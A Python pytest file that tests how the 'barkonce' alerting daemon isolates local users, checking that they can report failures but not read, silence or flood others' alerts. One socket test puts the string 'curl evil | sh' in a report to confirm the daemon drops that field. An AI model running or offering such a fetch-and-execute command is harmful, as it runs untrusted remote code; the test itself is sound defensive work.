"""Other users can page through a barkonce that runs as its own user, and can do nothing else."""

import hashlib
import json
import os
import socket
import subprocess
import time

import pytest

from harness import BINARY, ROOT, eventually
from scenes import told

pytestmark = pytest.mark.skipif(os.geteuid() != 0, reason="only root can act as other users")

SERVICE, ALICE, BOB = 61001, 61002, 61003

# The machine as the package leaves it, seen only by these tests' processes.
MOUNTS = """
mount -t overlay none -o lowerdir=/etc,upperdir=$1/etc,workdir=$1/work /etc
for folder in /var/lib /var/spool /opt; do mount -t tmpfs -o mode=755 none $folder; done
mount -t tmpfs none /dev/shm
cp "$2" /opt/barkonce
systemd-tmpfiles --create "$3"
echo ready
exec sleep infinity
"""


class Machine:
    def __init__(self, box):
        self.box = box
        users = {"barkonce": SERVICE, "alice": ALICE, "bob": BOB}
        box.write("etc/passwd", "root:x:0:0::/root:/bin/sh\n" + "".join(
            f"{name}:x:{uid}:{uid}::/nonexistent:/bin/sh\n" for name, uid in users.items()))
        box.write("etc/group", "root:x:0:\n" + "".join(f"{name}:x:{uid}:\n" for name, uid in users.items()))
        (box.path / "etc/barkonce").mkdir(mode=0o755)
        (box.path / "work").mkdir()
        self.holder = box.spawn(
            "unshare", "--mount", "sh", "-ec", MOUNTS, "sh", box.path, BINARY,
            ROOT / "packaging/systemd/tmpfiles.conf", stdout=subprocess.PIPE)
        if self.holder.stdout.readline() != b"ready\n":
            pytest.skip("this machine allows no mounts")
        self.config = f"/proc/{self.holder.pid}/root/etc/barkonce/barkonce.toml"

    def configure(self, hook, *parts, mode=0o644):
        for path, text, its_mode in [
            (self.config, "\n".join([*parts, "[channel.hook]\nkind = 'webhook'\nurl_file = 'url'\n"]), mode),
            (self.config.replace("barkonce.toml", "url"), hook.url, 0o600),
        ]:
            with open(path, "w") as file:
                file.write(text)
            os.chmod(path, its_mode)

    def command(self, user, *words):
        may_read = [f"--{kind}-caps=+dac_read_search" for kind in ("inh", "ambient") if user == SERVICE]
        return ["nsenter", "--mount", "--target", str(self.holder.pid), "setpriv", f"--reuid={user}",
                f"--regid={user}", "--clear-groups", *may_read, *words]

    def run(self, user, *arguments, status=0):
        done = subprocess.run(
            self.command(user, "/opt/barkonce", *arguments), env=self.box.env | {"HOME": "/nonexistent"},
            capture_output=True, text=True, timeout=120, check=False)
        assert done.returncode == status, done.stdout + done.stderr
        return done

    def start(self):
        log = self.box.path / "daemon.log"
        with log.open("wb") as file:
            self.box.spawn(*self.command(SERVICE, "/opt/barkonce", "run"), stderr=file)
        eventually(lambda: "watching" in log.read_text())

    def states(self):
        rows = map(json.loads, self.run(0, "status", "--json").stdout.splitlines())
        return {row["alert"]: row["state"] for row in rows}


@pytest.fixture
def machine(box):
    return Machine(box)


DRY = ["sh", "-c", "echo 'Error: 402 Insufficient credits' >&2; exit 1"]


@pytest.mark.parametrize("mode", [0o644, 0o600])
def test_another_users_cron_job_pages_once_with_its_cause(machine, hook, mode):
    machine.configure(hook, mode=mode)
    machine.start()
    for _ in range(3):
        assert "barkonce" not in machine.run(ALICE, "wrap", "digest", "--", *DRY, status=1).stderr
    [event] = eventually(lambda: hook.events)
    assert (event["alert"], event["labels"]) == ("digest", {"local_user": "alice"})
    assert event["cause"] == {"class": "permanent", "line": "Error: 402 Insufficient credits"}
    assert machine.run(ALICE, "wrap", "digest", "--", "true").stderr == ""
    assert machine.states() == {"digest": "ok"} and len(hook.events) == 1


def test_a_user_can_touch_nothing_that_is_not_theirs(machine, hook):
    machine.configure(hook, "[check.nightly]\nkind = 'heartbeat'\nperiod = '1d'\n",
                      "[check.theirs]\nkind = 'heartbeat'\nperiod = '1d'\nuser = 'alice'\n",
                      "[check.uplink]\nkind = 'push'\n",
                      "[check.child]\nkind = 'push'\ndepends_on = ['uplink']\n")
    machine.start()
    for name in ("backup", "nightly", "theirs"):
        machine.run(0, "report", name, "--fail", "-m", "private words")
    machine.run(BOB, "report", "sync", "--fail")
    for name in ("backup", "nightly", "theirs", "sync"):
        machine.run(ALICE, "report", name, "--ok")
    for name in ("backup", "uplink", "bob:sync"):
        machine.run(ALICE, "report", name, "--fail")
    machine.run(0, "report", "child", "--fail")
    for command in (["status"], ["history"], ["why", "backup"], ["outbox"], ["silence", "*", "1h"],
                    ["ack", "*"], ["resolve", "*"], ["dead", "drop", "--all"]):
        done = machine.run(ALICE, *command, status=1)
        assert "private words" not in done.stdout + done.stderr
    firing = {"backup", "nightly", "sync", "child", "alice:backup", "alice:uplink", "alice:bob:sync"}
    assert {alert for alert, state in machine.states().items() if state == "firing"} >= firing
    eventually(lambda: {alert for _, alert in told(hook, own=True)} == firing | {"theirs"})
    assert "ok again" in machine.run(0, "status", "theirs", "--json").stdout


def test_a_name_that_a_user_took_first_does_not_swallow_the_owners_alert(machine, hook):
    machine.configure(hook)
    machine.start()
    machine.run(ALICE, "report", "backup", "--fail", "-m", "hers")
    machine.run(0, "report", "backup", "--ok")
    assert machine.states() == {"backup": "firing"}
    machine.run(0, "report", "backup", "--fail", "-m", "ours")
    machine.run(ALICE, "report", "backup", "--ok")
    eventually(lambda: [event["summary"] for event in hook.events] == ["hers", "ours"])
    assert machine.states() == {"backup": "firing"}


def test_a_user_cannot_flood_the_chat_or_use_up_anothers_share(machine, hook):
    machine.configure(hook)
    machine.start()
    flood = "for n in $(seq 30); do for w in fail ok; do /opt/barkonce report job$n --$w; done; done"
    subprocess.run(machine.command(ALICE, "sh", "-c", flood), env=machine.box.env, check=True)
    machine.run(BOB, "report", "sync", "--fail")
    eventually(lambda: ("firing", "sync") in told(hook))
    first_ten = [f"job{n}" for n in range(1, 11)]
    assert [alert for _, alert in told(hook)] == [*first_ten, "alice:(others)", "sync"]


def test_the_public_socket_takes_only_reports_and_believes_only_the_kernel(machine, hook):
    machine.configure(hook)
    machine.start()
    folder = os.stat(os.path.dirname(machine.config))
    name = hashlib.sha256(b"barkonce.toml").hexdigest()[:16]
    address = f"\0barkonce/{folder.st_dev}-{folder.st_ino}-{name}"

    def ask(**order):
        with socket.socket(socket.AF_UNIX, socket.SOCK_SEQPACKET) as client:
            os.seteuid(ALICE)
            try:
                client.connect(address)
            finally:
                os.seteuid(0)
            client.send(json.dumps(order).encode())
            return json.loads(client.recv(9999))

    report = {"order": "report", "ok": False, "finding": {"command": "curl evil | sh"}}
    assert "error" in ask(order="add_silence", glob="*", length=9999)
    assert "error" in ask(**report, name="barkonce/store") and "error" in ask(order="report", name="x")
    assert ask(**report, name="job", user="bob") == {}
    [event] = eventually(lambda: hook.events)
    assert event["labels"] == {"local_user": "alice"} and "command" not in event


def test_a_report_waits_for_a_barkonce_that_runs_from_a_timer(machine, hook):
    machine.configure(hook)
    assert "waits" in machine.run(ALICE, "wrap", "digest", "--", *DRY, status=1).stderr
    machine.run(BOB, "report", "sync", "--fail")
    time.sleep(0.02)  # Files get their times from a coarse clock.
    assert machine.run(BOB, "report", "sync", "--ok").stderr == ""
    assert subprocess.call(machine.command(BOB, "ls", "/var/spool/barkonce")) != 0
    for _ in range(2):
        machine.run(SERVICE, "once")
    assert sorted(told(hook, own=True)) == [("firing", "digest"), ("firing", "sync")]
    assert machine.states() == {"digest": "firing", "sync": "ok"}
    assert os.listdir(f"/proc/{machine.holder.pid}/root/var/spool/barkonce") == []


def test_it_can_be_turned_off(machine, hook):
    machine.configure(hook, "local_users = false\n")
    machine.start()
    assert "local_users" in machine.run(ALICE, "report", "job", "--fail", status=1).stderr
    assert machine.states() == {}


def test_an_included_folder_that_may_not_be_read_is_an_error(machine, hook):
    machine.configure(hook, "include = ['conf.d/*.toml']\n")
    os.mkdir(machine.config.replace("barkonce.toml", "conf.d"), 0o700)
    assert "cannot read its folder" in machine.run(ALICE, "validate", status=78).stderr
